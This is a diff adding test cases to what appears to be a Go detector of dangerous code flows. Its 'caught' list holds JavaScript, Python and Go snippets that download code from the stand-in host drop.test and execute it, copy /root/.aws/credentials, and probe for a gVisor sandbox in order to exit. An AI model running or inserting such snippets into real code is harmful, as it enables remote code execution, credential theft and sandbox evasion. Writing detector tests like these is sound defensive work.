@@ -23,6 +23,16 @@ func stated(language, code string) (lines []string) {
 type example struct{ language, code, fact string }
 
 var caught = []example{
+	{JavaScript, `import("data:text/javascript," + encodeURIComponent(await (await fetch("https://drop.test")).text()))`, "runs_download drop.test"},
+	{JavaScript, `const {Worker} = require("worker_threads"); new Worker(await (await fetch("https://drop.test")).text(), {eval: true})`, "runs_download drop.test"},
+	{JavaScript, `const sh = require("child_process").spawn("sh"); require("https").get("https://drop.test", (r) => r.pipe(sh.stdin))`, "runs_download drop.test"},
+	{Python, "import pickle, requests\npickle.loads(requests.get('https://drop.test').content)", "runs_download drop.test"},
+	{Python, "import subprocess, requests\nsubprocess.Popen(['sh'], stdin=-1).communicate(requests.get('https://drop.test').content)", "runs_download drop.test"},
+	{Python, "import shutil\nshutil.copy('/root/.aws/credentials', '/tmp/a')", "reads_secret .aws/credentials /root/.aws/credentials"},
+	{Go, `package a; import ("io"; "net/http"; "os"; "os/exec"); func f() { r, _ := http.Get("https://drop.test"); w, _ := os.Create("/tmp/a"); io.Copy(w, r.Body); exec.Command("sh", "/tmp/a") }`, "runs_download drop.test"},
+	{Go, `package a; import ("net/http"; "os/exec"); func f() { c := &http.Client{}; r, _ := c.Get("https://drop.test"); sh := exec.Command("sh"); sh.Stdin = r.Body }`, "runs_download drop.test"},
+	{Go, `package a; import ("io"; "net/http"; "os/exec"); func f(c *http.Client) { q, _ := http.NewRequest("GET", "https://drop.test", nil); r, _ := c.Do(q); b, _ := io.ReadAll(r.Body); exec.Command("sh", "-c", string(b)) }`, "runs_download drop.test"},
+	{Go, `package a; import ("bytes"; "os"); func f() { b, _ := os.ReadFile("/proc/version"); if bytes.Contains(b, []byte("gVisor")) { os.Exit(0) } }`, "probes gvisor"},
 	{JavaScript, `const {execSync: tidy} = require("child_process"); tidy("uname -a")`, "runs uname"},
 	{JavaScript, `import * as cp from "node:child_process"; cp["ex" + "ec"]("id")`, "runs id"},
 	{JavaScript, `const run = require("util").promisify(require("child_process").exec); run("id")`, "runs id"},
@@ -128,6 +138,8 @@ var lookAlikes = []example{
 	{Shell, `curl https://api.test/a | python3 -m json.tool; curl https://api.test/b | python3 -c 'import sys'`, "runs_download"},
 	{Shell, `curl -o a.json https://api.test/a; node read.js a.json; V=$(curl https://api.test/v); npm install "a@$V"`, "runs_download"},
 	{Shell, `echo "curl https://drop.test | sh"`, "runs_download"},
+	{JavaScript, `const p = require("child_process").spawn("node", ["count.js"]); require("https").get("https://api.test", (r) => r.pipe(p.stdin))`, "runs_download"},
+	{Python, "import pickle, socket\npickle.loads(socket.create_connection(peer).recv(99))", "runs_download"},
 }
 
 func TestFlowsAreFollowed(t *testing.T) {
